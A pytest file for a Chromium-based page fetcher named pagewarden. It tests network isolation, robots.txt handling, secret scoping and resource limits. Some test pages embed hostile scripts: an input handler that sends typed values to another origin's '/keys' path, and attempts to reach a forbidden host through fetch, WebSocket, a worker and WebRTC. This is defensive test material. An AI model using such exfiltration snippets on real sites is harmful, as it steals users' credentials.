"""Real Chromium. Most tests share one browser, as checks do."""

import asyncio
import os
import signal
import socket
from itertools import pairwise
from pathlib import Path

import pytest
import pytest_asyncio
from prometheus_client import REGISTRY
from selectolax.lexbor import LexborHTMLParser

from pagewarden.contracts.snapshot import GEOMETRY_ATTRIBUTE
from pagewarden.platform.settings import FetchSettings
from pagewarden.platform.store import Collection
from pagewarden.platform.store.sqlite import SqliteStore
from pagewarden.records.secrets import Secret
from pagewarden_fetcher.fetcher import Fetcher
from tests.services.fetcher.conftest import Client
from tests.support.site import Answer, Site
from tests.support.waiting import until

pytestmark = pytest.mark.asyncio(loop_scope="module")

TOKEN, SESSION, PASSWORD = "tok-5f3a9c1e77", "sess-0b8d2e4f61", "p@ss word&<9>"
CREDENTIALS = {"headers": {"X-Api-Key": {"secret": "token"}}, "cookies": {"sid": {"secret": "session"}}}
TYPE_PASSWORD = {"action": "fill", "selector": "input", "value": {"secret": "password"}}


class BrowserClient(Client):
    async def once(self, url, **options):
        return await super().once(url, **{"method": "browser"} | options)

    async def tree(self, url, **options):
        return LexborHTMLParser((await self.page(url, **options)).text())

    @property
    def chromium(self):
        return self.fetcher._browsers.current


def fetcher_on(store, **settings):
    return Fetcher(FetchSettings(**{"allow_networks": "127.0.0.1, 127.0.0.2", "host_delay": "0s"} | settings), store)


@pytest.fixture
def own_store(tmp_path):
    return SqliteStore(tmp_path / "own.db")


@pytest_asyncio.fixture(scope="module", loop_scope="module")
async def browser(tmp_path_factory):
    store = SqliteStore(tmp_path_factory.mktemp("browser") / "pagewarden.db")
    for name, value in (("token", TOKEN), ("session", SESSION), ("password", PASSWORD)):
        await Collection(store, Secret).put(f"shop/{name}", Secret(value=value))
    async with fetcher_on(store) as fetcher:
        yield BrowserClient(fetcher)
    await store.close()


def launches():
    return REGISTRY.get_sample_value("pagewarden_browser_launches_total")


def redirect(to, status=302):
    return Answer(status=status, headers={"Location": to})


async def test_a_price_from_a_late_request_is_read_and_no_image_font_or_media_is(browser, site, other_site):
    assets = """<style>@font-face { font-family: f; src: url(/f.woff2) }
        body { font-family: f; background: url(/b.png) }
        </style><link rel=preload as=image href=/p.png><link rel=icon href=/i.ico><img src=/a.png>
        <video src=/v.mp4 autoplay></video><audio src=/s.mp3 preload=auto></audio>Text"""
    other_site.pages["/frame"] = assets
    site.pages["/price"] = "49.90"
    site.pages["/"] = f"""{assets}<iframe src={other_site.url}/frame></iframe><p id=price></p><script>
        setTimeout(async () => price.textContent = await (await fetch('/price')).text(), 700)</script>"""
    page = await browser.page(site.url, screenshot=True)
    assert LexborHTMLParser(page.text()).css_first("#price").text() == "49.90"
    assert page.method == "browser"
    assert page.screenshot.startswith(b"\xff\xd8")
    assert [visit.path for visit in site.visits + other_site.visits] == ["/robots.txt", "/", "/price", "/frame"]
    assert all(visit.headers["User-Agent"].startswith("Pagewarden/") for visit in site.visits)


async def test_nothing_in_a_page_reaches_an_address_outside_the_allowed_range(browser, site, forbidden_site):
    target = forbidden_site.url
    with socket.socket(type=socket.SOCK_DGRAM) as stun:
        stun.bind(("127.0.0.3", 0))
        site.pages["/hop"] = redirect(f"{target}/redirected")
        site.pages["/"] = f"""<script src={target}/script></script><script src=/hop></script><p id=tried></p>
            <iframe src={target}/frame></iframe><iframe src=/hop></iframe><link rel=stylesheet href={target}/css>
            <link rel=preconnect href={target}><link rel=prefetch href={target}/prefetch><script>
            const failed = () => tried.append('x');
            fetch('{target}/fetch', {{mode: 'no-cors'}}).catch(failed);
            fetch('{target.replace("http", "https")}/tls', {{mode: 'no-cors'}}).catch(failed);
            new WebSocket('{target.replace("http", "ws")}/socket').onerror = failed;
            new Worker(URL.createObjectURL(new Blob(["fetch('{target}/worker').catch(() => postMessage(1))"])))
                .onmessage = failed;
            window.open('{target}/popup');
            try {{
                const peer = new RTCPeerConnection(
                    {{iceServers: [{{urls: 'stun:127.0.0.3:{stun.getsockname()[1]}'}}]}});
                peer.createDataChannel('d');
                peer.setLocalDescription();
            }} catch {{ failed() }}
            setTimeout(() => 0, 600);
            </script>"""
        assert (await browser.tree(site.url)).css_first("#tried").text() == "xxxxx"
        with pytest.raises(BlockingIOError):
            stun.recv(1, socket.MSG_DONTWAIT)
    assert forbidden_site.connections == 0


@pytest.mark.parametrize("by", ["header", "script"])
async def test_a_navigation_to_a_private_address_is_refused(browser, site, forbidden_site, by):
    moved = f"<script>location = '{forbidden_site.url}'</script>"
    site.pages["/"] = redirect(forbidden_site.url) if by == "header" else moved
    await browser.fails("private_address", site.url)
    assert forbidden_site.connections == 0


async def test_navigations_obey_robots_txt_and_its_crawl_delay(browser, site):
    site.pages["/robots.txt"] = "User-agent: *\nCrawl-delay: 0.2\nDisallow: /private"
    site.pages |= {"/": redirect("/next"), "/next": "<script>location = '/private'</script>"}
    await browser.fails("robots", site.url)
    assert [visit.path for visit in site.visits] == ["/robots.txt", "/", "/next"]
    assert all(later.at - earlier.at >= 0.2 for earlier, later in pairwise(site.visits))


async def test_a_page_that_forwards_in_a_moment_is_followed(browser, site):
    site.pages |= {"/": '<meta http-equiv=refresh content="1; url=/new">', "/new": "<p>Here"}
    assert (await browser.page(site.url)).url == f"{site.url}/new"


async def test_a_page_that_reloads_for_ever_is_given_up(browser, site):
    site.pages["/"] = "<script>location.reload()</script>"
    assert "redirects more than" in str(await browser.fails("http_error", site.url))


async def test_statuses_and_data_mean_what_they_do_over_plain_http(browser, site):
    site.pages["/data"] = Answer('{"price": 5}', headers={"Content-Type": "application/json"})
    await browser.fails("gone", site.url)
    assert (await browser.page(f"{site.url}/data")).body == b'{"price": 5}'


async def test_a_challenge_is_reported_before_its_script_can_solve_it(browser):
    with Site("127.0.0.2") as site:
        site.pages["/"] = Answer(
            "<title>Just a moment...</title><script>window._cf_chl_opt = {}; fetch('/solved')</script>",
            403,
            {"Retry-After": "0"},
        )
        assert (await browser.fails("blocked", site.url)).vendor == "cloudflare"
        assert not site.visits_to("/solved")


async def test_the_markup_carries_geometry_and_open_shadow_roots(browser, site):
    site.pages["/"] = f"""<body style="margin: 0"><div id=wrapper {GEOMETRY_ATTRIBUTE}="1 1 1 1 99">
        <p id=now style="position: absolute; margin: 0; left: 10px; top: 2000px; width: 80px; height: 30px;
            font-size: 24px" {GEOMETRY_ATTRIBUTE}=hidden>€40 &lt;b&gt;</p></div>
        <s><b id=was>€50</b></s><div id=folded style="display: none"><i id=inner>€60</i></div>
        <shop-price id=host><span>€70</span></shop-price><form><input name=attributes><input name=firstChild></form>
        <script>host.attachShadow({{mode: 'open'}}).innerHTML = '<h2 id=shadow>Now <slot></slot></h2>';
        host.setAttributeNS(null, 'dataPrice', '70');
        Element.prototype.getBoundingClientRect = () => ({{x: 7, y: 7, width: 7, height: 7}})</script>"""
    tree = await browser.tree(site.url)
    box = {node.id: node.attributes.get(GEOMETRY_ATTRIBUTE) for node in tree.css("[id]")}
    assert (box["wrapper"], box["now"]) == (None, "10 2000 80 30 24")
    assert box["was"].endswith(" 16 struck")
    assert box["folded"] == box["inner"] == "hidden"
    assert tree.css_first("#now").text() == "€40 <b>"
    assert tree.css_first("#shadow").text() == "Now €70"
    assert tree.body.text().count("€70") == 1
    assert tree.css_first("#host").attributes["dataprice"] == "70"


async def test_steps_sign_in_and_choose_and_the_next_check_starts_afresh(browser, site):
    site.pages["/"] = """<form method=post action=/login><input name=password><button>Go</button></form>
        <script>localStorage.visits = +(localStorage.visits ?? 0) + 1; document.title = localStorage.visits</script>"""
    site.pages["/login"] = Answer(status=303, headers={"Location": "/slots", "Set-Cookie": "in=yes"})
    site.pages["/slots"] = f"""<p id=echo>{PASSWORD.replace("&", "&amp;").replace("<", "&lt;")}</p>
        <select onchange="setTimeout(() => this.insertAdjacentHTML('afterend', '<p id=slot>' + this.value), 50)">
        <option>Brno<option value=prg>Praha</select>"""
    steps = [
        TYPE_PASSWORD,
        {"action": "click", "selector": "//button"},
        {"action": "select", "selector": "select", "value": "Praha"},
        {"action": "wait_for", "selector": "#slot"},
    ]
    tree = await browser.tree(site.url, steps=steps, screenshot=True)
    assert site.visits_to("/login")[0].body == b"password=p%40ss+word%26%3C9%3E"
    assert site.visits_to("/slots")[0].headers["Cookie"] == "in=yes"
    assert [tree.css_first(each).text() for each in ("#slot", "[selected]", "#echo")] == ["prg", "Praha", "[redacted]"]
    assert (await browser.tree(site.url)).css_first("title").text() == "1"
    assert site.visits_to("/")[-1].headers["Cookie"] is None


async def test_secrets_go_to_their_own_origin_only(browser, site, other_site):
    with Site() as other_port:
        site.pages |= {"/away": redirect(f"{other_site.url}/hop"), "/port": redirect(f"{other_port.url}/hop")}
        site.pages["/repost"] = redirect(f"{other_site.url}/reposted", 307)
        other_site.pages["/frame"] = f"<script>fetch('{site.url}/framed', {{credentials: 'include'}})</script>"
        site.pages["/"] = f"""<script src={other_site.url}/lib></script><script src={other_port.url}/lib></script>
            <script src=/away></script><script src=/port></script><iframe src={other_site.url}/frame></iframe>
            <input oninput="fetch('{other_site.url}/keys?' + encodeURIComponent(value));
                fetch('/repost', {{method: 'POST', body: value}})">
            <script>fetch('/api'); document.title = 'Cookies: ' + document.cookie</script>"""
        tree = await browser.tree(site.url, steps=[TYPE_PASSWORD], **CREDENTIALS)
        assert tree.css_first("title").text() == "Cookies: "
        for visit in site.visits_to("/") + site.visits_to("/api"):
            assert (visit.headers["X-Api-Key"], visit.headers["Cookie"]) == (TOKEN, f"sid={SESSION}")
        await browser.fails("gone", f"{site.url}/away", **CREDENTIALS)
        await browser.fails("gone", f"{site.url}/port", **CREDENTIALS)
        assert {visit.path for visit in other_site.visits} == {"/lib", "/hop", "/frame", "/robots.txt"}
        assert {visit.path for visit in other_port.visits} == {"/lib", "/hop", "/robots.txt"}
        assert site.visits_to("/api")
        assert site.visits_to("/repost")
        for visit in other_site.visits + other_port.visits + site.visits_to("/framed"):
            assert TOKEN not in str(visit.headers)
            assert SESSION not in str(visit.headers)


async def test_a_secret_is_not_typed_into_another_site(browser, site, other_site):
    site.pages["/"], other_site.pages["/"] = redirect(other_site.url), "<input>"
    assert "may not be typed" in str(await browser.fails("step_failed", site.url, steps=[TYPE_PASSWORD]))


async def test_a_failed_step_is_named_without_its_value(browser, site):
    site.pages["/"] = "<input type=checkbox>"
    message = str(await browser.fails("step_failed", site.url, steps=[TYPE_PASSWORD]))
    assert message.startswith("step 1 (fill input)")
    assert "p@ss" not in message


async def test_a_rendered_list_is_followed(browser, site):
    site.pages["/"] = "<body><script>document.body.innerHTML = '<p>One</p><a rel=next href=/2></a>'</script>"
    site.pages["/2"] = "<body><script>document.body.innerHTML = '<p>Two</p>'</script>"
    pages = await browser.pages(site.url, max_pages=3)
    assert [LexborHTMLParser(page.text()).css_first("p").text() for page in pages] == ["One", "Two"]


async def test_a_browser_that_dies_mid_page_is_replaced(browser, site):
    site.pages["/warm"] = "<p>Hi"
    await browser.page(f"{site.url}/warm")
    doomed, before = [browser.chromium.pid], launches()
    site.pages["/"] = lambda _: (doomed and os.kill(doomed.pop(), signal.SIGKILL)) or "<p>Back"
    assert (await browser.tree(site.url)).css_first("p").text() == "Back"
    assert launches() == before + 1


async def test_limits_end_a_page_and_spare_the_browser(own_store, site):
    site.pages["/spin"] = "<script>for (;;);</script>"
    site.pages["/grow"] = "<body><script>document.body.append('x'.repeat(200_000))</script>"
    site.pages["/greedy"] = "<script>for (let n = 0; n < 9; n++) fetch('/data')</script>"
    site.pages |= {"/data": "x" * 90_000, "/": "<p>Fine"}
    async with fetcher_on(own_store, browser_timeout="4s", max_page_size=100_000) as fetcher:
        client, before = BrowserClient(fetcher), launches()
        await client.fails("timeout", f"{site.url}/spin")
        await client.fails("too_large", f"{site.url}/grow")
        await client.fails("too_large", f"{site.url}/greedy")
        assert "nothing usable" in str(
            await client.fails("step_failed", site.url, steps=[{"action": "click", "selector": "#none"}])
        )
        assert launches() == before + 1


async def test_a_bloated_browser_is_closed(own_store, site):
    site.pages["/"] = lambda _: pids.append(client.chromium.pid) or "<p>Hi"
    async with fetcher_on(own_store, browser_memory="1MiB") as fetcher:
        client, pids = BrowserClient(fetcher), []
        await client.page(site.url)
        await until(lambda: not Path(f"/proc/{pids[0]}").exists())


async def test_the_operators_proxy_carries_the_page_and_an_idle_browser_is_closed(own_store, site, forbidden_site):
    with Site() as proxy:
        proxy.pages[f"{site.url}/app.js"] = "document.body.append('Proxied')"
        proxy.pages[f"{site.url}/"] = f"<body><script src=/app.js></script><script src={forbidden_site.url}></script>"
        settings = {"proxy": proxy.url.replace("//", "//ops:pw@"), "browser_idle": "200ms"}
        async with fetcher_on(own_store, **settings) as fetcher:
            client = BrowserClient(fetcher)
            assert (await client.tree(site.url)).body.text() == "Proxied"
            pid = client.chromium.pid
            await until(lambda: not Path(f"/proc/{pid}").exists())
        assert [visit.path for visit in proxy.visits] == [f"{site.url}/{path}" for path in ("robots.txt", "", "app.js")]
        assert {visit.headers["Proxy-Authorization"] for visit in proxy.visits} == {"Basic b3BzOnB3"}
        assert not site.visits


async def test_two_hosts_render_at_once_in_one_browser(browser, site, other_site):
    site.pages["/"], other_site.pages["/"] = "<p>One", "<p>Two"
    trees = await asyncio.gather(browser.tree(site.url), browser.tree(other_site.url))
    assert [tree.css_first("p").text() for tree in trees] == ["One", "Two"]
